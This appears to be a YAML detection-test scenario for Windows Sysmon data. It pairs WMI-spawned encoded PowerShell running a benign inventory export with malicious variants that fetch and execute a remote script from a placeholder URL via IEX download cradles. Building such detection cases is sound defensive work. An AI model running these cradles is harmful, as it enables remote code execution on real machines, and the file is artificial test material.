# Only the decoded command tells a remote loader from an inventory query.
platform: windows
sources: [sysmon]
inconclusive: [security, timeline]
values:
  url: https://<domain1>/<word1>.ps1
  wmi: <system32>\wbem\WmiPrvSE.exe
procedures:
  - switches: -nop -w hidden -enc
    malicious: {script: IEX (New-Object Net.WebClient).DownloadString('<url>')}
    benign: {script: Get-CimInstance Win32_QuickFixEngineering | Export-Csv C:\ProgramData\Fleet\kb.csv}
  - switches: -NoProfile -EncodedCommand
    malicious: {script: IEX (Invoke-WebRequest -UseBasicParsing '<url>').Content}
    benign: {script: Get-CimInstance Win32_LogicalDisk | Export-Csv C:\ProgramData\Fleet\disks.csv}
  - switches: -NonInteractive -ep bypass -enc
    malicious: {script: IEX (Invoke-RestMethod -Uri '<url>' -TimeoutSec 30)}
    benign: {script: Get-CimInstance Win32_Service | Export-Csv C:\ProgramData\Fleet\services.csv}
steps:
  - run: {image: <wmi>, args: -secured -Embedding, parent: <svchost>}
  - run: {image: <powershell>, args: <switches> <script|utf16base64>, parent: <wmi>, state: exited}
  - malicious: [{connect: {by: <powershell>, domain: <domain1>, ip: <ip1>}}]
    benign: [{connect: {by: <fleet>, domain: <manager>, ip: <manager_ip>}}]
iocs: [{type: url, value: <url>, derived_from: <script|utf16base64>}]
allowed: [{type: domain, value: <domain1>, derived_from: <script|utf16base64>}]
techniques: [T1047]
